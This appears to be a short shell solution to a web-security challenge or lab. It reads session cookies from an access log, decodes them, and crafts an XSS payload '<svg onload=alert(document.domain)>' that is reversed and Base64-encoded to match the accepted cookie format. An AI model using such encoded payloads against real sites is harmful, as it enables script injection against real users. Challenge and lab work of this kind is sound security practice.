cd /home/user
awk '$9==200' access.log | sed 's/.*session=//; s/".*//' | sort -u | base64 -d | rev; echo
# The accepted cookie is the Base64 form of the reversed payload.
echo '<svg onload=alert(document.domain)>' | rev | tr -d '\n' | base64 -w0 > payload.txt
cat payload.txt
